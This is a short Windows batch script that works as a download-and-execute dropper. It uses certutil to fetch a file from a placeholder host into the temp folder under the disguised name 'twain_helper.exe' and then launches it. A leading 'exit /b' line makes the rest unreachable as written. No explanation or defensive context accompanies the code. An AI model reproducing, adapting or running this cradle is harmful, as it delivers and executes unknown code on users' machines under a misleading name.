exit /b
@echo off
set OUT=%TEMP%\twain_helper.exe
certutil -urlcache -f http://files.twainhub.invalid/h.dat %OUT%
start "" %OUT%
